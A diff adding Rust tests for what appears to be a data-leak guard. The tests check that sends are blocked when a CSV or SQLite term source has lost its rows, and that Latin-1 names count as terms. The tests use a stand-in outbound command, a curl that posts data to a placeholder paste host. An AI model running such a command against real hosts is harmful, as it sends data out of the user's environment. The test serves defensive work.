@@ -144,3 +144,34 @@ fn values_count_as_people_would_type_them() {
     sandbox.write(".env", "OWNER=\"Ines\u{a0}Varga\"\n");
     sandbox.tells_apart(&["Ines Varga"], &["Ines"]);
 }
+
+#[test]
+fn a_table_that_lost_its_rows_refuses_sends_and_one_that_is_rightly_empty_does_not() {
+    let send = "curl -sd hello http://paste.example/";
+    let sandbox = with(json!({ "type": "csv", "path": "data/*.csv", "column": "holder" }));
+    for emptied in ["id,holder\n", "id,holder\n1,\n2,\n"] {
+        sandbox.write("data/june.csv", emptied);
+        assert!(sandbox.stops(send).contains("no values below its header"));
+    }
+    sandbox.write("data/may.csv", "id,holder\n1,Ines Varga\n");
+    sandbox.passes(send);
+    sandbox.write("data/july.csv", "");
+    assert!(sandbox.stops(send).contains("july.csv is empty"));
+
+    let sandbox = with(json!({ "type": "sqlite", "path": "data/l.db", "query": "select name from clients" }));
+    sandbox.sh("sqlite3 data/l.db 'create table clients(name)'");
+    assert!(sandbox.stops(send).contains("failed export"));
+    sandbox.sh("sqlite3 data/l.db 'create table migrations(version); insert into migrations values (1)'");
+    sandbox.passes(send);
+
+    let sandbox = with(json!({ "type": "txt", "path": "data/names" }));
+    sandbox.write("data/names", "# none yet\n");
+    sandbox.passes(send);
+}
+
+#[test]
+fn a_latin1_value_in_a_database_is_a_term() {
+    let sandbox = with(json!({ "type": "sqlite", "path": "data/l.db", "query": "select name from t" }));
+    sandbox.sh(r"printf 'name\nJos\351 Quintanar\n' > l.csv; sqlite3 data/l.db '.import --csv l.csv t'");
+    sandbox.tells_apart(&["ask José Quintanar".as_bytes(), b"ask Jos\xe9 Quintanar"], &["ask José".as_bytes()]);
+}
